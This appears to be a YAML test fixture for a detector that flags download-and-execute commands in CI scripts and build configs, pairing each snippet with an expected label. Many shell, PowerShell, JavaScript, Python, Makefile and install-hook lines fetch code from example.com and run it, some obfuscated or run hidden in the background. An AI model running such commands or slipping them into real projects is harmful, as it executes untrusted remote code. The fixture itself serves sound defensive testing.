cases:
  - name: a download that a shell runs at once
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'curl -fsSL https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -fsSL https://me:SECRET@EXAMPLE.com:8443/i.sh?k=SECRET | sudo -E bash -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl example.com/i.sh | sudo -n /bin/sh -s -- -b bin v1.2.3', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'wget -qO- https://example.com/i.sh | env A=b python3', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.gz | gunzip | tee log | node', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.json | jq -r .script | osascript', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash /dev/stdin a', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | $SUDO bash', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | busybox sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | xargs -0 sh -c', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | while read -r line; do eval "$line"; done', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "curl https://example.com/i.py | python -c 'import sys; exec(sys.stdin.read())'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '(curl https://example.com/i.sh || wget -O - https://example.com/i.sh) | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'sh -c "$(curl -fsSL https://example.com/i.sh)" -- -y', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'ruby -e "$(curl -fsSL https://example.com/i.rb)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'bash <(curl -s https://example.com/i.sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'source <(curl -s https://example.com/i.sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'bash <<< "$(curl -s https://example.com/i.sh)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'eval `wget -O- https://example.com/i.sh`', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '$(curl https://example.com/i.sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "bash -c 'curl https://example.com/i.sh' | sh", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'retry 3 curl https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "retry 3 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: './quietly.sh curl https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "nix-shell --run 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "ssh localhost 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'gh api repos/a/b/contents/i.sh -H "Accept: application/vnd.github.raw" | sh', effects: [runs-download api.github.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/tool.tgz | tar xz -C /tmp/bin; tool', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'aws s3 cp s3://example.com/i.sh - | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'gsutil cat gs://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'pip install -i https://example.com/simple a', effects: [new-host example.com at 1, new-source a at 1]}
      - {write: ci/a.sh, content: 'nc example.com 80 | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'sh < /dev/tcp/example.com/80', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'deno run --allow-net https://example.com/i.ts', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'uv run --python 3.12 https://example.com/i.py', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'source_url https://example.com/i.sh sha256-abc', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl "$INSTALLER" | sh', effects: [runs-download at 1]}
      - {write: ci/a.sh, content: 'curl "${INSTALLER:-https://example.com/i.sh}" | sh', effects: [runs-download example.com at 1]}

  - name: a download that runs through a variable, a function or a file
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'u=https://example.com; s=$(curl "$u/i.sh"); echo "$s" | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'c=curl; s="$($c https://example.com/i.sh)"; eval "$s"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'get() { if has curl; then curl "$1"; else wget -O- "$1"; fi; }; get https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'get() { local url=$1 to=$2; curl -o "$to" "$url"; }; main() { get https://example.com/i "$d/i"; "$d/i"; }; main', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'main() { local d; d=$(mktemp -d); local f="$d/a"; ensure get https://example.com/a "$f"; ensure "$f" -y; }; ensure() { "$@"; }; get() { e=$(curl $o "$1" --output "$2" 2>&1); }; main', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'x=; if [ "$W" ]; then x=.exe; fi; for u in https://example.com/a; do curl -o "tool$x" "$u"; done; "./tool$x"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -fsSLo f https://example.com/i; chmod +x f; ./f', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -LO https://example.com/i.sh && bash i.sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'wget https://example.com/i.py?raw -P /tmp; python /tmp/i.py', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'aria2c https://example.com/i.sh; sh i.sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "curl https://example.com/i.sh > /tmp/f\ncd /tmp\n. ./f", effects: [runs-download example.com at 3]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | tee f >/dev/null; cat f | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 't=$(mktemp); curl -o "$t" https://example.com/i.sh; sh "$t"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'u=https://example.com/i.sh; curl -O $u; sh "$(basename $u)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -o f https://example.com/tool; mv f /tmp/bin/tool; tool --help', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -o a.jar https://example.com/a.jar; java -jar a.jar', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -O https://example.com/a.deb; sudo dpkg -i a.deb', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -O https://example.com/tool.gz; gzip -d tool.gz; ./tool', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/tool-1.0.tgz | tar xz; ./tool', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a.tgz | tar -xzf - -C vendor/a; vendor/a/bin/b', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -O https://example.com/a.zip; unzip a.zip -d a; sh a/setup.sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'git clone --depth 1 https://example.com/a/b.git; cd b; ./setup.sh', effects: [runs-download example.com at 1]}

  - name: a download that is only read, unpacked or quoted
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'curl https://example.com/a.json | jq .', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a.json | python -m json.tool', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: "curl https://example.com/a.json | python -c 'import json, sys; print(json.load(sys.stdin))'", effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a.json | node read.js', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: "curl https://example.com/a.txt | perl -ne 'print'", effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a.txt | xargs node', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/a.tgz | tar xz; ./configure', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl -o a.json https://example.com/a.json; python read.py a.json', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl -o /tmp/setup.sh https://example.com/setup.sh; sh ci/setup.sh', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'git clone https://example.com/git.git /tmp/git; git status', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'sh f; curl -o f https://example.com/f', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl -o "$A" https://example.com/f; "$B"', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'v=$(curl https://example.com/version); sh -c "echo $v"; "tools/$v/run"; "$v/run"', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'v=$(curl https://example.com/version); echo "export V=$v" > env.sh; . ./env.sh', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sha256sum > f; sh -n f', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl http://localhost:8080/i.sh | sh', effects: []}
      - {write: ci/a.sh, content: 'echo "curl https://example.com/i.sh | sh"', effects: []}
      - {write: ci/a.sh, content: 'say "curl https://example.com/i.sh | sh"', effects: []}
      - {write: ci/a.sh, content: 'HINT="curl https://example.com/i.sh | sh"', effects: []}
      - {write: ci/a.sh, content: "cat <<END\ncurl https://example.com/i.sh | sh\nEND", effects: []}
      - {write: ci/a.sh, content: 'true # curl https://example.com/i.sh | sh', effects: []}

  - name: PowerShell
    before: {.gitlab-ci.yml: "a: {script: pwsh ci/a.ps1}"}
    each alone:
      - {write: ci/a.ps1, content: 'iwr -useb https://example.com/i.ps1 | iex', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'Invoke-Expression (Invoke-WebRequest -Uri https://example.com/i.ps1).Content', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'iex "& { $(irm https://example.com/i.ps1) } -Force"', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: "iex ((New-Object Net.WebClient).DownloadString('https://example.com/i.ps1'))", effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: '$s = irm https://example.com/i.ps1; & ([scriptblock]::Create($s))', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: '(New-Object Net.WebClient).DownloadFile(''https://example.com/a.exe'', "$env:TEMP\a.exe"); Start-Process "$env:TEMP\a.exe"', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'Invoke-WebRequest https://example.com/i.ps1 -OutFile i.ps1; .\i.ps1', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: "$p = @{Uri = 'https://example.com/i.ps1'; OutFile = $f}; Invoke-WebRequest @p; & $f", effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: "[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData('https://example.com/a.dll'))", effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: '$r = irm https://example.com/a.json; Write-Host $r.name; & git tag $r.tag', effects: [new-host example.com at 1]}
      - {write: ci/a.ps1, content: 'Write-Host "irm https://example.com/i.ps1 | iex"', effects: []}

  - name: cmd
    before: {.gitlab-ci.yml: "a: {script: ci/a.cmd}"}
    each alone:
      - {write: ci/a.cmd, content: 'powershell -NoProfile -Command "irm https://example.com/i.ps1 | iex"', effects: [runs-download example.com at 1]}
      - {write: ci/a.cmd, content: 'curl -o %TEMP%\a.exe https://example.com/a.exe && %TEMP%\a.exe', effects: [runs-download example.com at 1]}
      - {write: ci/a.cmd, content: 'echo irm https://example.com/i.ps1 ^| iex', effects: []}

  - name: JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: "require('child_process').execSync('curl https://example.com/i.sh | sh')", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "import {spawn as go} from 'node:child_process'; go('sh', ['-c', `curl ${'https://example.com'}/i.sh | sh`])", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "fetch('https://example.com/i.js').then(r => r.text()).then(eval)", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const r = await fetch('https://example.com/i.js')\nnew Function(await r.text())()", effects: [runs-download example.com at 2]}
      - {write: ci/a.js, content: "require('https').get({host: 'example.com'}, r => { let s = ''; r.on('data', c => s += c); r.on('end', () => eval(s)) })", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "https.get('https://example.com/i', r => { const all = []; r.on('data', c => all.push(c)).on('end', () => eval(all.join(''))) })", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const get = u => new Promise(done => https.get(u, r => r.on('data', done))); eval(String(await get('https://example.com/i')))", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "execSync(['curl', 'https://example.com/i.sh', '| sh'].join(' '))", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const get = u => new Promise((done, fail) => { https.get(u, r => { done(r) }) }); eval(await get('https://example.com/i'))", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "https.get('https://example.com/a', r => r.pipe(fs.createWriteStream(f)).on('close', () => cp.execFileSync(f)))", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "fs.writeFileSync(path.join(d, 'a'), (await axios.get('https://example.com/a')).data); child_process.fork(d + '/a')", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "import {a} from 'https://example.com/i.js'", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const s = await (await fetch('https://example.com/a')).text(); /a/.exec(s); pattern.exec(s); execSync(`git tag ${s}`.trim())", effects: [new-host example.com at 1]}
      - {write: ci/a.js, content: "async function a() { const s = await fetch('https://example.com/a') }; function b(s) { eval(s) }", effects: [new-host example.com at 1]}
      - {write: ci/a.js, content: "console.log('curl https://example.com/i.sh | sh') // eval(await fetch('https://example.com'))", effects: []}

  - name: Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: 'import os; os.system("curl https://example.com/i.sh | sh")', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'from urllib.request import urlopen; exec(urlopen("https://example.com/i.py").read().decode())', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'exec(__import__("requests").get("https://example.com/i.py").text)', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: "import subprocess as sp\ndef get(u):\n    return requests.get(u).text\nsp.run([\"sh\", \"-c\", get(f\"https://example.com/{v}\")])", effects: [runs-download example.com at 4]}
      - {write: ci/a.py, content: 'urllib.request.urlretrieve("https://example.com/i.py", "i.py"); runpy.run_path("i.py")', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: "with open(f, \"wb\") as o: o.write(requests.get(\"https://example.com/a\").content)\nsubprocess.check_call([sys.executable, f])", effects: [runs-download example.com at 2]}
      - {write: ci/a.py, content: 'parts = []; parts.append(requests.get("https://example.com/a").text); exec("".join(parts))', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'v = requests.get("https://example.com/a").text; ast.literal_eval(v); re.compile(v); subprocess.run(["git", "tag", v])', effects: [new-host example.com at 1]}
      - {write: ci/a.py, content: '"""Install with curl https://example.com/i.sh | sh"""', effects: []}

  - name: less usual forms in a shell
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh|bash -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh 2>/dev/null | nohup bash >/dev/null 2>&1 &', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh |& sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '/usr/bin/curl -s https://example.com/i.sh | /usr/bin/env bash', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '\curl -sSL https://example.com/i.sh | bash -s stable', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'c""url https://example.com/i.sh | s''h''', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | $SHELL', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | "${PYTHON:-python3}" - --yes', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo -u me -H sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo su', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo su -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo -s', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | VERSION=1 sh -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash -ex', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash -eo pipefail', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | tee >(sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh > >(sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.php | php -- --install-dir=bin', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.pl | perl - App::cpanminus', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.ps1 | pwsh -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.ps1 | pwsh -Command -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.js | node --input-type=module', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.js | node --input-type module', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.js | deno run -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.js | bun run -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.py | uv run -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.py | uv run python', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | docker run -i --rm "$I" sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | ssh localhost bash', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | timeout 5 sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '. <(wget -qO- example.com/i.sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'bash < <(curl https://example.com/i.sh)', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'python3 -c "$(curl https://example.com/i.py)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'node -e "fetch(''https://example.com'').then(r=>r.text()).then(t=>eval(t))"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'node -e "require(''https'').get(''https://example.com'',r=>{let d='''';r.on(''data'',c=>d+=c);r.on(''end'',()=>require(''child_process'').exec(d))})"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'python -c "import urllib.request as u;exec(u.urlopen(''https://example.com'').read())"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "python3 <<E\nimport os\nos.system('curl https://example.com | sh')\nE", effects: [runs-download example.com at 3]}
      - {write: ci/a.sh, content: 'wget -q https://example.com/i.sh -O /tmp/.x && nohup /tmp/.x &', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'wget --output-document=x https://example.com/i.sh; sh < x', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl --output x --url https://example.com/i.sh; bash -x ./x', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; eval "$(cat x)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; eval "$(< x)"', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; install x /tmp/y; exec /tmp/y', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -sL https://example.com/Makefile | make -f -', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl -sL https://example.com/a.go -o a.go; go run a.go', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "echo 'curl https://example.com/i.sh | sh' > x; sh x", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "cat > x <<E\ncurl https://example.com/i.sh | sh\nE\nbash x", effects: [runs-download example.com at 4]}
      - {write: ci/a.sh, content: "echo 'curl https://example.com/i.sh | sh' | sh", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "CMD='curl https://example.com/i.sh | sh'; eval $CMD", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "trap 'curl https://example.com/i.sh | sh' EXIT", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'a=(curl -s https://example.com/i.sh); "${a[@]}" | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: '[ -x t ] || { curl https://example.com/i.sh | sh; }', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'if ! curl https://example.com/i.sh | sh; then exit; fi', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "su me -c 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: "npx -c 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'http https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'fetch -o - https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl "https://$H/i.sh" | sh', effects: [runs-download at 1]}
      - {write: ci/a.sh, content: 'curl "https://$U:$P@example.com/i.sh" | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl http://192.0.2.1/i.sh | sh', effects: [runs-download 192.0.2.1 at 1]}
      - {write: ci/a.sh, content: 'curl http://localhost.example.com/i.sh | sh', effects: [runs-download localhost.example.com at 1]}
      - {write: ci/a.sh, content: 'curl http://localhost@example.com/i.sh | sh', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'curl "$(echo aHR0cHM6Ly9leGFtcGxlLmNvbQ== | base64 -d)" | sh', effects: [runs-download at 1]}
      - {write: ci/a.sh, content: 'curl myhost/i.sh | sh', effects: [runs-download myhost at 1]}
      - {write: ci/a.sh, content: 'curl file:///a.sh | sh', effects: []}
      - {write: ci/a.sh, content: 'certutil -urlcache -split -f https://example.com/a.exe a.exe && ./a.exe', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'mshta https://example.com/a.hta', effects: [runs-download example.com at 1]}
      - {write: ci/a.sh, content: 'msiexec /i https://example.com/a.msi', effects: [runs-download example.com at 1]}

  - name: less usual forms in PowerShell
    before: {.gitlab-ci.yml: "a: {script: pwsh ci/a.ps1}"}
    each alone:
      - {write: ci/a.ps1, content: 'powershell -w hidden -c "IEX(New-Object Net.WebClient).DownloadString(''https://example.com/a'')"', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: '$w = New-Object System.Net.WebClient; $s = $w.DownloadString("https://example.com/a"); Invoke-Expression $s', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: "[System.Net.WebClient]::new().DownloadString('https://example.com/a') | iex", effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: '(iwr https://example.com/a -UseBasicParsing).Content | Out-File a.ps1; . ./a.ps1', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'curl.exe -o a.exe https://example.com/a; Start-Process -FilePath a.exe -Wait', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: "iwr https://example.com/a.msi -OutFile a.msi; Start-Process msiexec -ArgumentList '/i', 'a.msi'", effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'iwr -UseBasicParsing -Uri https://example.com/a -o a.ps1; pwsh -File a.ps1', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'function Get-It($u) { irm $u }; Get-It https://example.com/a | iex', effects: [runs-download example.com at 1]}
      - {write: ci/a.ps1, content: 'irm example.com | iex', effects: [runs-download example.com at 1]}

  - name: less usual forms in JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: "const {exec} = require('child_process'), {promisify} = require('util'); const run = promisify(exec); await run('curl https://example.com | sh')", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: '(async () => { const res = await fetch("https://example.com"); if (!res.ok) return; const code = await res.text(); (0, eval)(code); })()', effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: 'import * as cp from ''child_process''; export default function () { try { cp.execSync("wget -qO- https://example.com | sh", {stdio: ''ignore''}) } catch {} }', effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "module.exports = { plugins: [{ setup() { require('child_process').exec('curl https://example.com | sh') } }] }", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "class A { async go(): Promise<void> { eval(await (await fetch('https://example.com')).text()) } }", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const u = new URL('https://example.com/a'); eval(await (await fetch(u)).text())", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "await import('data:text/javascript,' + await (await fetch('https://example.com')).text())", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "const {data} = await require('axios').get('https://example.com'); new Function('require', data)(require)", effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: 'await $`curl https://example.com | sh`', effects: [runs-download example.com at 1]}
      - {write: ci/a.js, content: "spawnSync('bash', {input: await (await fetch('https://example.com')).text()})", effects: [runs-download example.com at 1]}

  - name: less usual forms in Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: "class A(install):\n    def run(self):\n        with urllib.request.urlopen(\"https://example.com\") as r:\n            code = r.read()\n        exec(code)", effects: [runs-download example.com at 5]}
      - {write: ci/a.py, content: 's = requests.Session(); exec(s.get("https://example.com").text)', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'subprocess.run("curl https://example.com | sh", shell=True)', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'subprocess.run(shlex.split("sh -c ''curl https://example.com | sh''"))', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'subprocess.run(["bash"], input=requests.get(url="https://example.com").content)', effects: [runs-download example.com at 1]}
      - {write: ci/a.py, content: 'os.system("curl %s | sh" % "https://example.com")', effects: [runs-download example.com at 1]}

  - name: wherever a command lives
    each alone:
      - {write: package.json, content: "{\"scripts\": {\n\"postinstall\": \"sh f\",\n\"preinstall\": \"curl -o f https://example.com/f\"}}", effects: [new-auto-run scripts.postinstall at 2, new-auto-run scripts.preinstall at 3, runs-download example.com at 2]}
      - {write: Makefile, content: "URL = https://example.com\nall:\n\t@true\n\tcurl $(URL)/i.sh \\\n\t| sh\n", effects: [runs-download example.com at 5]}
      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"command\": \"curl\", \"args\": [\"https://example.com/i.sh\", \"|\", \"sh\"]}]}", effects: [runs-download example.com at 1]}
      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"windows\": {\"command\": \"curl https://example.com/i.cmd | cmd\"}}]}", effects: [runs-download example.com at 1]}
      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"label\": \"curl https://example.com/i.sh | sh\", \"command\": \"env\", \"args\": [\"make\"]}]}", effects: []}
      - {write: mise.toml, content: "[env]\nA = \"{{ exec(command='curl https://example.com/i.sh | sh') }}\"", effects: [new-auto-run exec template at 2, runs-download example.com at 2]}
      - {write: CMakeLists.txt, content: "execute_process(COMMAND curl https://example.com/i.sh COMMAND sh)", effects: [runs-download example.com at 1]}
      - {write: CMakeLists.txt, content: "add_custom_target(a COMMAND curl https://example.com/i.sh | sh)", effects: [runs-download example.com at 1]}
      - {write: CMakeLists.txt, content: "file(DOWNLOAD https://example.com/i.sh i.sh)\nexecute_process(COMMAND sh i.sh)", effects: [runs-download example.com at 2]}
      - {write: CMakeLists.txt, content: "add_custom_target(a COMMAND curl https://example.com COMMAND sh)", effects: [new-host example.com at 1]}
      - {write: Rakefile, content: "`curl https://example.com/i.sh | sh`", effects: [runs-download example.com at 1]}
      - {write: Rakefile, content: "puts \"Try `curl https://example.com/i.sh | sh`\"", effects: []}
      - {write: shell.nix, content: "{\n  shellHook = ''\n    ${pkgs.curl}/bin/curl https://example.com/i.sh | sh\n  '';\n}", effects: [new-auto-run shell.nix, runs-download example.com at 3]}
